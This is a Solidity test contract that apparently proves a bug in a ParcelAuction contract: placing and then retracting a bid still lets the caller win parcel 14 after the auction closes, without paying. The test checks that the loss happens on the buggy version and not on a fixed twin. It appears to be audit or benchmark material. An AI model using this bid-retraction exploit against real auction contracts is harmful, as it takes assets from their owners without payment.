// SPDX-License-Identifier: MIT
pragma solidity 0.8.28;

import "../ParcelAuction.sol";
import {Target as Fixed} from "../ParcelAuction.fixed.sol";

interface Vm { function prank(address) external; function warp(uint256) external; }

contract ParcelAuctionProof {
    Vm constant vm = Vm(0x7109709ECfa91a80626fF3989D68f67F5b1DD12D);

    function test_loss_on_buggy() external { require(harmed(new Target()), "no loss"); }
    function test_no_loss_on_twin() external { require(!harmed(Target(address(new Fixed()))), "loss"); }

    function harmed(Target t) internal returns (bool) {
        Auctioneer a = t.auctioneer();
        t.faucet();
        t.mana().approve(address(a), 3200e18);
        a.placeBid(14, 3200e18);
        a.retractBid(14);
        vm.warp(block.timestamp + 3 days);
        a.hammer(14);
        return t.parcels().ownerOf(14) == address(this) && t.mana().balanceOf(address(this)) == 7500e18;
    }
}
